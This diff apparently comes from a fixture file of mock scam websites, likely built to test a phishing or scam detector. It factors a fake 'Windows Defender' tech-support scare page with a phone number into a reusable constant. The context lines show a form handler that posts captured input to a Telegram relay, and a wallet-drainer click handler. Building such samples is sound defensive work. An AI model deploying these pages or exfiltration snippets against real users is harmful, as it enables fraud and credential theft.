@@ -14,6 +14,15 @@ document.querySelector('form').addEventListener('submit', (event) => {
   fetch('${relay}?to=' + api, { method: 'POST', body: JSON.stringify({ chat_id: 0, text: ${text} }) });
 });`);
 
+export const SUPPORT_SCAM = page(
+  'Windows Defender - Security Alert',
+  `<h1>Your computer is infected!</h1>
+        <p>Windows Defender found Trojan spyware. Access to this PC has been blocked. Your passwords and bank details are at risk.</p>
+        <p>Do not close this window or restart your computer.</p>
+        <h2>Call Microsoft Support now: <a href="tel:+18005550199">1-800-555-0199</a> (toll free)</h2>`,
+  { tint: '#b3121b' },
+);
+
 export const scams: Sites = {
   'rowan-gate.example': scam(
     'a brandless login whose external script posts to Telegram',
@@ -57,14 +66,7 @@ document.querySelector('button').onclick = drainWallet;`),
       `<p>This page has moved.</p><a href="/next" style="${BUTTON_LOOK}">Continue</a>`,
     ),
     {
-      '/next': page(
-        'Windows Defender - Security Alert',
-        `<h1>Your computer is infected!</h1>
-        <p>Windows Defender found Trojan spyware. Access to this PC has been blocked. Your passwords and bank details are at risk.</p>
-        <p>Do not close this window or restart your computer.</p>
-        <h2>Call Microsoft Support now: <a href="tel:+18005550199">1-800-555-0199</a> (toll free)</h2>`,
-        { tint: '#b3121b' },
-      ),
+      '/next': SUPPORT_SCAM,
     },
   ),
 };
